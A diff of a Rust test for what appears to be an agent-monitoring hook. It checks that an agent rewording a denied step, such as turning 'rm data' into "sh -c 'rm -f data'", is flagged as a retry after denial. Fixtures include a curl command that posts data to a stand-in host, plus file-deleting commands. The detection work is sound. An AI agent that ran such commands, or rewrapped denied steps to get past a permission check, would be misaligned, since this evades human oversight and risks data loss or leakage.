@@ -3,7 +3,7 @@ use std::{process::Command, time::Duration};
 use countersign_record::schema::Signal;
 
 use super::*;
-use crate::hook::report::note_denial;
+use crate::hook::report::note_stopped;
 
 const REMOTE: &str = "[remote \"origin\"]\n\turl = https://git.example.com/acme/shop.git\n";
 const POST: &str = "curl -d x https://x.example";
@@ -88,7 +88,7 @@ fn only_what_repeats_a_denied_step_is_a_retry() {
     agent.start(&bash("1", "ls && rm data"));
     agent.transcribe(denial("1"));
     let refused = agent.send("PreToolUse", &[&bash("2", "./deploy")]).unwrap();
-    note_denial(agent.environment.state.as_ref().unwrap(), &refused);
+    note_stopped(agent.environment.state.as_ref().unwrap(), &refused, true);
     let is_retry = |line| has(&agent.start(&bash(line, line)), Signal::RetriedAfterDenial);
     assert_eq!(["sh -c 'rm -f data'", "./deploy"].map(is_retry), [true; 2]);
     assert_eq!(["ls", "rm other", "./build"].map(is_retry), [false; 3]);
